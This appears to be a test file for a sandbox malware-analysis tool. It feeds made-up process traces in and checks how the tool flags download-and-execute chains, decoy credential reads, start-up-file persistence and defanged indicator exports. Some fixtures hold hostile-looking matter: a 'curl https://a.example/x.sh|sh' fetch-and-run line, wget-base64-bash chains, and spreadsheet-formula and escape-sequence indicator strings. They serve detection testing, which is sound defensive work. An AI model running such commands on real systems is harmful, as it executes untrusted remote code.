"""Findings and indicators, on made-up traces."""
import csv
import io
import json
import re

import pytest

from reports import render


def trace(voidseal, *events):
    """Makes the last run one that was killed after these events, and returns its behaviour."""
    run = voidseal.run("--backend", "fake", "--tier", "2", "--", "true").report["id"]
    folder = voidseal.home / "state/runs" / run
    (folder / "report.json").unlink()
    lines = [{"format": 1}, {"mark": "begin", "home": "/srv/app"},
             *({"source": "guest", **each} for each in events)]
    (folder / "events").write_text("".join(json.dumps(line) + "\n" for line in lines))
    return voidseal.json("show", "last")["behaviour"]


def runs(pid, *argv):
    path = argv[0] if "/" in argv[0] else f"/usr/bin/{argv[0]}"
    return [{"kind": "start", "pid": pid, "parent": 2},
            {"kind": "exec", "pid": pid, "parent": 2, "path": path, "argv": argv}]


def did(kind, pid, **fields):
    return [{"kind": kind, "pid": pid, **fields}]


SHELL = runs(2, "sh", "sample")
DIALS = did("connect", 3, name="a[.]example", port=80)
FETCHES = runs(3, "curl") + DIALS
SAVES = did("create", 3, path="/tmp/a") + did("exit", 3)
ANSWERED = [{"kind": "connect", "source": "host", "name": "a[.]example", "port": 80}]


@pytest.mark.parametrize("events, ending", [
    (FETCHES + SAVES + runs(4, "/tmp/a"), ": /tmp/a"),
    (FETCHES + SAVES + runs(4, "python3", "-u", "./a"), ": ./a"),
    (FETCHES + SAVES + runs(4, "tar", "xf", "a") + did("create", 4, path="/tmp/b")
     + runs(5, "/tmp/b"), ": /tmp/b"),
    (runs(3, "wget") + runs(4, "base64", "-d") + runs(5, "bash", "-s", "x") + DIALS, "into bash"),
    (FETCHES + did("exit", 3) + did("missing", 2, program="{}"), "as a shell's command"),
    (runs(3, "python3", "x") + DIALS + ANSWERED + SAVES + runs(4, "/tmp/a"), ": /tmp/a"),
    (runs(3, "python3", "x") + DIALS + SAVES + runs(4, "/tmp/a"), None),
    (FETCHES + SAVES + runs(4, "cat", "/tmp/a") + runs(5, "/usr/bin/a") + runs(6, "sh"), None),
    (FETCHES + runs(4, "python3", "-m", "json.tool"), None),
])
def test_a_download_counts_only_if_it_is_run(voidseal, events, ending):
    texts = [finding["text"] for finding in trace(voidseal, *SHELL, *events)["findings"]]
    assert [text.endswith(ending) for text in texts] == [True] if ending else texts == []


@pytest.mark.parametrize("argv, counts", [
    (["/usr/share/nodejs/npm/bin/npm-cli.js"], False), (["node", "/usr/bin/npm"], False),
    (["/work/npm-cli.js"], True), (["node", "/usr/../work/npm"], True), (["cat"], True)])
def test_only_npm_may_read_its_decoy_unremarked(voidseal, argv, counts):
    behaviour = trace(voidseal, *runs(3, *argv), *did("decoy", 3, path="/home/sandbox/.npmrc"))
    assert ("decoys" in behaviour["flags"]) == bool(behaviour["decoys"]) == counts


def test_a_start_up_file_counts_only_in_a_home(voidseal):
    paths = ["/srv/app/.profile", "/root/.zshrc", "/srv/app2/.bashrc", "/work/skeleton/.bashrc"]
    found = trace(voidseal, *SHELL, *({"kind": "create", "path": path} for path in paths))
    assert [finding["evidence"][0]["path"] for finding in found["findings"]] == paths[:2]


def test_a_flood_of_findings_hides_none(voidseal):
    paths = [*(f"/root/.config/autostart/{number}" for number in range(700)), "/root/.bashrc"]
    found = trace(voidseal, *SHELL, *({"kind": "create", "path": path} for path in paths * 2))
    assert [finding["evidence"][0]["path"] for finding in found["findings"]] == paths
    summary = voidseal("show", "last").out
    assert "650 more of T1547.013" in summary and "start-up file: /root/.bashrc" in summary
    assert "entry: /root/.config/autostart/699" in voidseal("show", "last", "--html",
                                                            "/dev/stdout").out


def test_only_the_first_command_can_be_the_profiles(voidseal):
    behaviour = trace(voidseal, *runs(2, "python3", "/in/voidseal-a.py"),
                      *runs(3, "rm", "/in/voidseal-a.py"))
    assert [command["argv"][0] for command in behaviour["commands"]] == ["rm"]
    page = voidseal("show", "last", "--html", "/dev/stdout").out
    assert "python3" not in page.partition("id=timeline")[0] + page.partition("id=processes")[2]


def test_the_page_counts_hosts_and_has_no_live_url(voidseal):
    network = [{"name": name, "port": port, "source": source} for name, port, source in [
        ("A[.]example", None, "guest"), ("a[.]example", 80, "guest"), ("a[.]example", 80, "host"),
        ("a[.]example", 443, "host"), ("b[.]example", None, "guest"), ("b[.]example", 1, "guest"),
        ("192[.]0[.]2[.]1", 22, "guest"), ("192[.]0[.]2[.]1", 22, "host")]]
    command = runs(3, "sh", "-c", "curl https://a.example/x.sh|sh")
    markup = render(voidseal, {"behaviour": {"network": network, "commands": command[1:],
                                             "events": command}}).read_text()
    assert "<b>3</b>Hosts tried" in markup and "<td>80, 443<td class=host>" in markup
    assert markup.count("https[://]a[.]example/x.sh") == 3 and "://a" not in markup
    assert re.findall("<h2 id=(\\w+)", markup)[0] == "findings"


def test_indicators_stay_text_and_leave_out_the_guest_itself(voidseal):
    names = ["=1+1[.]a", "a;@b[.]c", "it's\\[.]a", "::1", "127[.]0[.]0[.]1", "localhost",
             "2001:db8::1", "\x1b[2J[.]a"]
    trace(voidseal, *runs(2, "curl", "http://localhost/", "-ohttp", "ftp://a.example/\u00e9"),
          *({"kind": "lookup", "name": name} for name in names))
    table = voidseal("show", "last", "--indicators", "csv").out
    assert [row[1] for row in csv.reader(io.StringIO(table))] == [
        "value", "'=1+1.a", "a;'@b.c", "it's\\.a", "2001:db8::1", "\\x1b[2J.a",
        "ftp://a.example/%C3%A9"]
    bundle = voidseal("show", "last", "--indicators", "stix").out
    assert json.loads(bundle)["objects"][4]["pattern"] == r"[domain-name:value = 'it\'s\\.a']"
    assert bundle == voidseal("show", "last", "--indicators", "stix").out


def test_indicators_need_a_trace_and_a_known_format(voidseal):
    voidseal.run("--backend", "fake", "--", "true")
    for options, words in [(["csv"], "has no trace"), (["xml"], "give csv or stix"),
                           (["csv", "--json"], "give only one")]:
        result = voidseal("show", "last", "--indicators", *options)
        assert result.returncode == 125 and words in result.err
    trace(voidseal)
    assert "objects" not in json.loads(voidseal("show", "last", "--indicators", "stix").out)
